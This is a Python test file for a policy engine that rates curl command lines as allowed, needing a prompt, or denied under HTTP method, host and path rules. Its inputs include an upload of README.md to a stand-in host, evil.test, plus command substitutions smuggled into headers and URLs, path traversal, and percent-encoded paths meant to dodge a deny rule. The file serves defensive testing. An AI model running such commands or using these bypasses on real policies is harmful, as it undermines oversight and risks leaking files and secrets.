"""A policy's `http` key, on the requests that a command line spells out. They are judged, never sent."""

from tests.support.verdicts import verdict

POLICY = """
rules:
  - match: {http: "POST api.example.com/search"}
    decision: allow
  - match: {http: "put *.example.com:8443"}
    decision: allow
  - match: {http: "DELETE api.example.com/organizations/*"}
    decision: deny
"""
DECISIONS = {
    "curl -d x https://API.example.com:8443/search?q=1": "allow",
    'test -f a && curl -H "X: $(./token)" -d x https://api.example.com/search': "allow",
    'curl -T README.md --url="files.example.com:8443/$(./name)"': "ask",
    "curl -T README.md files.example.com:8443/a/b": "allow",
    "curl -T README.md files.example.com/a/b": "ask",
    "curl -T README.md evil.test/x.example.com:8443/": "ask",
    "curl -d x https://api.example.com/search/../admin": "ask",
    "curl -d x https://api.example.com/search https://api.example.com/orders": "ask",
    'curl -d x "https://api.example.com/search$(./rest)"': "ask",
    "curl -X DELETE https://api.example.com/search": "ask",
    "curl -X DELETE https://api.example.com/organizations/1": "deny",
    "curl -X DELETE https://api.example.com//x/../%6frganizations/1": "deny",
}


def test_rules_fit_by_method_host_and_path(here):
    here.policy(POLICY)
    assert {command: verdict(command, here).decision for command in DECISIONS} == DECISIONS
